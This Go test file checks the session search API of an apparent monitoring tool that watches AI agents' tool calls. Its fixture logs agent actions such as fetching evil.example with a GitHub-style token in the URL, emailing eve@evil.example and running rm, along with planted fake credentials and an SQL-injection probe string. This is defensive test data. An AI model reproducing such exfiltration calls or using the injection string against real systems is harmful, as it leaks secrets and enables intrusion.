package api

import (
	"encoding/json"
	"fmt"
	"math/rand/v2"
	"net/url"
	"slices"
	"strings"
	"testing"
	"time"
	"unicode/utf16"

	"github.com/tidwall/gjson"

	"github.com/chainwatch/chainwatch/internal/auth"
	"github.com/chainwatch/chainwatch/internal/clickhouse"
	"github.com/chainwatch/chainwatch/internal/redact"
	"github.com/chainwatch/chainwatch/schemas"
)

const (
	leakedKey      = "ghp_" + "K3xw9QmZt7Lp2VbN8rYc4HdJ6sFa1GeU5oTi"
	leakedPassword = "tr0ub4dor-and-more"
)

const hunted = `
{"session":"fetcher","agent":"coder","user":"ann@corp.example","host":"build-7","kind":"call","call_id":"c","server":"web","tool":"fetch","args":{"url":"https://me@CDN.Evil.example:8443/a/b?x=1"}}
{"session":"namesake","kind":"call","tool":"fetch","args":{"url":"https://notevil.example/a, https://evil.example.org/"}}
{"session":"mailer","agent":"clerk","kind":"call","server":"mail","tool":"send_email","args":{"to":"Eve <eve@evil.example>","body":"hello"}}
{"session":"payer","kind":"call","tool":"send_money","args":{"recipient":"DE89 3704 0044 0532 0130 00","amount":5}}
{"session":"shell","cwd":"/home/bob/work/app","kind":"call","tool":"Bash","args":{"command":"cd ../lib && cat conf/../db/main.yaml && rm /tmp/old.log"}}
{"session":"shell","cwd":"/home/bob/work/app","kind":"call","tool":"Bash","args":{"command":"curl http://10.1.2.3:8080/health; git clone git@code.example:team/app.git"}}
{"session":"codex","cwd":"/srv","kind":"call","tool":"shell","args":{"command":["cat","notes.txt"],"workdir":"site"}}
{"session":"windows","cwd":"C:\\Users\\cy\\work","kind":"call","tool":"Read","args":{"file_path":"..\\Tax Return.pdf"}}
{"session":"reader","kind":"prompt","text":"Is 100% of a_b (.*) fine?\nIt's 10.1.2.34"}
{"session":"reader","kind":"result","tool":"read","result":"see \u003cevil.example\u003e, the Caf\u00e9 \"Z\u00dcrich\" a\/b\nnext \ud800"}
{"session":"nested","kind":"result","tool":"read","result":"{\"note\":\"say \\\"\\u0070lease\\\"\"}"}
{"session":"leak","kind":"result","tool":"read","result":"token ` + leakedKey + `\nDB_PASSWORD=` + leakedPassword + `"}
{"session":"colours","kind":"result","tool":"Bash","result":"\u001b[32mgreen.example\u001b[0m\n-minus.example no\u00a0break"}
{"session":"decoy","kind":"result","tool":"read","result":"DB_PASSWORD=code.example\nPGPASSWORD=postgres1x"}
{"session":"worded","kind":"prompt","text":"Start postgres1x."}
{"session":"old","time":"2020-01-02T03:04:05Z","kind":"call","tool":"fetch","args":{"url":"https://old.example/"}}
{"tenant":"globex","session":"fetcher","agent":"theirs","kind":"call","tool":"fetch","args":{"url":"https://evil.example/?k=` + leakedKey + `"}}
{"tenant":"globex","session":"foreign","agent":"coder","kind":"prompt","text":"evil.example"}`

// parameters takes "name=value" pairs as they are typed.
func parameters(pairs ...string) string {
	filter := url.Values{}
	for _, pair := range pairs {
		name, value, _ := strings.Cut(pair, "=")
		filter.Set(name, value)
	}
	return "/v1/sessions?" + filter.Encode()
}

// finds wants these sessions, in any order.
func (c caller) finds(want string, pairs ...string) {
	c.t.Helper()
	var got []string
	for _, name := range gjson.Get(c.do(200, "GET "+parameters(pairs...), ""), "sessions.#.session").Array() {
		got = append(got, name.Str)
	}
	if slices.Sort(got); strings.Join(got, " ") != want {
		c.t.Errorf("%q finds %q, want %q", pairs, got, want)
	}
}

func TestSearch(t *testing.T) {
	s, c := start(t)
	s.Watch(hunted)
	s.Attacks(attack{Tenant: "acme", Session: "attacked", Value: "pay", Change: func(a *schemas.Alert) { a.Evidence.Value = "a phrase in no event…" }})
	attacked := s.IncidentOf("attacked")
	as := func(t *testing.T, tenant string, role auth.Role) caller {
		return caller{t, c.mux, c.spec, s.Token("", tenant, role)}
	}

	t.Run("whatever is pasted", func(t *testing.T) {
		c := as(t, "acme", auth.Read)
		for q, want := range map[string]string{
			"evil.example": "fetcher mailer reader", " hxxp://cdn.evil[.]example/a/ ": "fetcher", "https://cdn.evil.example/b": "",
			"10.1.2.3": "shell", "code.example/team/app.git": "shell", "DE89370400440532013000": "payer",
			"/home/bob/work/lib/db/main.yaml": "shell", "~/work/lib/": "shell", "~/work/li": "", `C:\Users\cy\tax return.pdf`: "windows",
			`café "zürich" A/B next`: "reader", `say "please"`: "nested", "100% of a_b (.*) fine? it's": "reader", "1_0%": "", "f.ne": "", `' OR 1=1 -- \ ? $1 {x:String}`: "",
			"mailer": "attacked mailer", "coder": "fetcher", "ann@corp.example": "fetcher", "build-7": "fetcher", "send_email": "mailer", "mail/send_email": "mailer",
			`"old.example."`: "old", "<EVE@evil.example>": "mailer", "file:///srv/site/notes.txt": "codex", "../db/main.yaml": "shell",
			"green.example": "colours", "https://minus.example/": "colours", "no\u00a0break": "colours",
			attacked.ID: "attacked", attacked.Lead().ID: "attacked",
		} {
			c.finds(want, "q="+q)
		}
		c.finds("attacked", "value="+attacked.Lead().Evidence.Value)
		c.finds("shell", "value=cd ../lib && cat co…")
		c.finds("shell", "value=http://10.1.2.3:8080/hea…")
		if page := c.do(200, "GET "+parameters("q=/home/ann/work/lib"), ""); !strings.Contains(page, "other people's") {
			t.Errorf("a search in one home folder finds those of others, and says %s", page)
		}
		c.want(parameters("q=cdn.evil.example"), "sessions.0.[agent,user,host,calls,match_count,matches.0.[tool,effect,field,value,link]]",
			`["coder","ann@corp.example","build-7",1,1,["fetch","network","destination","cdn.evil.example/a/b?x=1","/console/session?event=e0\u0026id=fetcher\u0026tenant=acme#at"]]`)
		c.want(parameters("session=attacked"), "sessions.0.[alert.severity,incidents.0.id]", `["critical","`+attacked.ID+`"]`)
	})

	t.Run("blocks, and alerts whose events have expired", func(t *testing.T) {
		c, id, now := as(t, "expired", auth.Triage), strings.Repeat("ab", 16), time.Now()
		noError(t, s.DB.InsertFindings(t.Context(), []clickhouse.Logged[schemas.Finding]{
			{Record: schemas.Finding{Tenant: "expired", Session: "blocked", EventID: "e", Received: now, Block: "Withheld (id " + id + ")"}},
			{Record: schemas.LateFinding(schemas.Alert{Tenant: "expired", Session: "gone", ID: "a", Severity: schemas.Info, Received: now, User: "uma", Tool: "send"})},
		}))
		c.finds("blocked", "q="+id)
		as(t, "acme", auth.Read).finds("", "q="+id)
		for _, pair := range []string{"q=uma", "user=uma", "session=gone", "tool=send"} {
			c.finds("gone", pair)
		}
	})

	t.Run("narrowed", func(t *testing.T) {
		c := as(t, "acme", auth.Read)
		c.finds("mailer", "q=evil.example", "effect=send")
		c.finds("fetcher", "value=evil.example", "agent=coder", "user=ann@corp.example", "host=build-7", "server=web", "tool=fetch")
		c.finds("reader", "value=evil.example", "text=FINE")
		c.finds("fetcher mailer namesake reader", "text=evil.exam")
		c.finds("shell", "effect=delete")
		c.finds("shell", "tool=Bash")
		c.finds("", "q=old.example", "since=7d")
		c.finds("old", "until=7d")
		c.want(parameters("since=2020-01-01T00:00:00Z"), "since", "2020-01-01T00:00:00Z")
	})

	t.Run("secrets", func(t *testing.T) {
		c := as(t, "acme", auth.Read)
		all := c
		noError(t, s.Tokens.IssueFirst(t.Context(), func(text string) error { all.token = text; return nil }))
		marker := redact.New(s.Tokens.RedactionKey("acme")).Text("acme", leakedKey)
		for _, pair := range []string{"q=GITHUB_TOKEN=" + leakedKey, "value=" + marker, "q=" + leakedPassword} {
			c.finds("leak", pair)
		}
		// A password that is also a host or a word hides neither in silence.
		c.finds("decoy shell", "q=code.example")
		c.finds("decoy worded", "text=postgres1x")
		if page := c.do(200, "GET "+parameters("q=postgres1x"), ""); !strings.Contains(page, "only its marker") || strings.Contains(page, "postgres1x") {
			t.Errorf("the search for a password says %s", page)
		}
		// An earlier release's event is found by its text until it is filled in.
		noError(t, s.DB.InsertEvents(t.Context(), []clickhouse.Logged[schemas.Event]{{Record: schemas.Event{Tenant: "early", Session: "early", Text: marker, Received: time.Now()}}}))
		as(t, "early", auth.Read).finds("early", "q="+marker)
		all.finds("fetcher leak", "q="+leakedKey)
		said := c.do(200, "GET "+parameters("q="+leakedKey), "") + c.do(400, "GET "+parameters("since="+leakedKey), "") + fmt.Sprint(s.Audited())
		if strings.Contains(said, leakedKey[:20]) || strings.Contains(said, leakedPassword) || !strings.Contains(said, "session.search") {
			t.Errorf("the answers and the audit log say %s", said)
		}
	})

	t.Run("tenants and roles", func(t *testing.T) {
		other, triage := as(t, "globex", auth.Read), as(t, "acme", auth.Triage)
		other.finds("fetcher foreign", "q=evil.example")
		other.want(parameters("session=fetcher"), "sessions.#.[agent,calls]", `[["theirs",1]]`)
		other.finds("", "q="+attacked.ID)
		other.finds("", "q="+attacked.Lead().ID)
		other.do(403, "GET "+parameters("tenant=acme"), "")
		for q, want := range map[string]string{"evil.example": "", "fine": "", leakedKey: "", attacked.Lead().Evidence.Value: "", "coder": "fetcher", attacked.ID: "attacked"} {
			triage.finds(want, "q="+q)
		}
		triage.want(parameters("tool=send_email"), "sessions.0.matches.0.[tool,effect]", `["send_email"]`)
		for _, pair := range []string{"value=evil.example", "text=fine", "effect=send"} {
			triage.do(403, "GET "+parameters(pair), "")
		}
	})

	t.Run("bad requests", func(t *testing.T) {
		c := as(t, "acme", auth.Read)
		for _, query := range []string{"q=" + strings.Repeat("a", 9000), "q=%ff", "q=%zz", "q=a&q=b", "query=a", "effect=x", "after=1", "limit=0", "since=1h&until=2h"} {
			c.do(400, "GET /v1/sessions?"+query, "")
		}
		c.want(parameters("text="+strings.Repeat("é\"\x00 ", 1000)), "notes.0", "Content was searched for the first 1000 bytes of text.")
	})

	t.Run("any escape of any text", func(t *testing.T) {
		c, random, alphabet := as(t, "escapes", auth.Read), rand.New(rand.NewPCG(1, 2)), []rune(`abKé😀"\/.*+?()[]{}|^$%_' `)
		var lines strings.Builder
		var texts []string
		for i := range 4 {
			text, written := fmt.Sprintf("<%d>", i), ""
			for range 30 {
				text += string(alphabet[random.IntN(len(alphabet))])
			}
			for _, r := range text {
				if quoted, _ := json.Marshal(string(r)); random.IntN(3) > 0 {
					written += string(quoted[1 : len(quoted)-1])
					continue
				}
				for _, unit := range utf16.AppendRune(nil, r) {
					written += fmt.Sprintf(`\u%04X`, unit)
				}
			}
			texts = append(texts, text)
			fmt.Fprintf(&lines, `{"tenant":"escapes","session":"s%d","kind":"result","result":"%s"}`+"\n", i, written)
		}
		s.Watch(lines.String())
		for i, text := range texts {
			c.finds(fmt.Sprint("s", i), "text="+strings.ToUpper(text))
		}
	})

	t.Run("pages neither skip nor repeat", func(t *testing.T) {
		c, random := as(t, "pages", auth.Read), rand.New(rand.NewPCG(3, 4))
		const call = `{"tenant":"pages","session":"s%d","id":"%d","time":%q,"kind":"call","tool":"fetch","args":{"url":"https://a.example/"}}` + "\n"
		var lines strings.Builder
		for i := range 40 {
			fmt.Fprintf(&lines, call, i%11, i, time.Date(2026, 1, 1+random.IntN(3), random.IntN(3), 0, 0, 0, time.UTC).Format(time.RFC3339))
		}
		s.Watch(lines.String())
		var got []string
		for after, first := "", true; first || after != ""; first = false {
			page := c.do(200, "GET "+parameters("q=a.example", "limit=4", "after="+after), "")
			for _, name := range gjson.Get(page, "sessions.#.session").Array() {
				got = append(got, name.Str)
			}
			if after = gjson.Get(page, "next").Str; first {
				// All sessions go on while the first page is read.
				lines.Reset()
				for i := range 11 {
					fmt.Fprintf(&lines, call, i, 100+i, "2026-02-01T00:00:00Z")
				}
				s.Watch(lines.String())
			}
		}
		if slices.Sort(got); len(got) != 11 || len(slices.Compact(got)) != 11 {
			t.Errorf("the pages have %q", got)
		}
	})
}
